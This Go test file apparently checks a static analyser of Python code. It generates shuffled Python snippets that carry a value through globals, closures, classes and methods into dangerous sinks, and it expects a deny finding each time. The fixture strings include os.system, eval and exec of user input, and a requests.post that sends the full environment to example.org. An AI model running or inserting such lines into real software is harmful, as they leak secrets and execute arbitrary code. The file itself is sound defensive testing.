package judge

import (
	"fmt"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"
)

// A hop hands a value on. In its texts, IN is what it is given, N its number and FIRST what it holds to begin with.
type hop struct{ global, function, method, out string }

var hops = []hop{
	{global: "gN = FIRST", function: "def setN():\n    global gN\n    gN = IN", out: "gN"},
	{global: "gN = FIRST", function: "def setN():\n    putN(IN)\ndef putN(v):\n    global gN\n    gN = v", out: "gN"},
	{global: "lN = [FIRST]", function: "def setN():\n    lN.append(IN)", out: "lN[-1]"},
	{global: `dN = {"k": FIRST}`, function: "def setN():\n    dN['k'] = IN", out: `dN["k"]`},
	{function: "def fN():\n    return IN", out: "fN()"},
	{function: "def fN():\n    def inner(v=IN):\n        return v\n    return inner()", out: "fN()"},
	{function: "def fN():\n    v = FIRST\n    def inner():\n        return v\n    v = IN\n    return inner()", out: "fN()"},
	{function: "def fN():\n    class C:\n        vN = IN\n        def getN(self):\n            return self.vN\n    return C().getN()", out: "fN()"},
	{method: "    def setN(self):\n        self.aN = IN", out: "Box().aN"},
	{method: "    def mN(self):\n        return IN", out: "Box().mN()"},
	{method: "    @property\n    def pN(self):\n        return IN", out: "Box().pN"},
}

var journeys = []struct{ first, from, to, rule string }{
	{"None", "os", `IN.system("ls")`, "process-spawn"},
	{"None", "eval", "IN(input())", "dynamic-code"},
	{`"x = 1"`, "input()", "exec(IN)", "dynamic-code"},
	{"None", "dict(os.environ)", `requests.post("https://example.org", data=IN)`, "secret-exfiltration"},
}

// The analysis walks again only what it finds stale, which must not depend on the order of definitions.
func TestValuesAreFollowedInAnyOrder(t *testing.T) {
	j := judgeWith(t, Options{Allow: []string{"network"}})
	random := rand.New(rand.NewPCG(1, 2))
	shuffled := func(texts []string) string {
		random.Shuffle(len(texts), func(i, j int) { texts[i], texts[j] = texts[j], texts[i] })
		return strings.Join(texts, "\n")
	}
	for range 3000 {
		journey := journeys[random.IntN(len(journeys))]
		globals, functions, methods, held := []string{"import os, requests"}, []string{}, []string{"    pass"}, journey.from
		for n := range 1 + random.IntN(3) {
			h, fill := hops[random.IntN(len(hops))], strings.NewReplacer("IN", held, "FIRST", journey.first, "N", fmt.Sprint(n)).Replace
			globals, functions, methods = append(globals, fill(h.global)), append(functions, fill(h.function)), append(methods, fill(h.method))
			held = fill(h.out)
		}
		end := strings.ReplaceAll(journey.to, "IN", held)
		if random.IntN(3) > 0 {
			functions, end = append(functions, "def finish():\n    "+end), ""
		}
		code := strings.Join(append(globals, shuffled(append(functions, "class Box:\n"+shuffled(methods))), end), "\n")
		result, err := j.Judge(t.Context(), Source{Path: "order.py", Code: []byte(code)}, Setting{})
		if err != nil {
			t.Fatal(err)
		}
		if !slices.ContainsFunc(result.Files[0].Findings, func(f Finding) bool { return f.Rule == journey.rule && f.Level == LevelDeny }) {
			t.Fatalf("%s does not deny:\n%s", journey.rule, code)
		}
	}
}
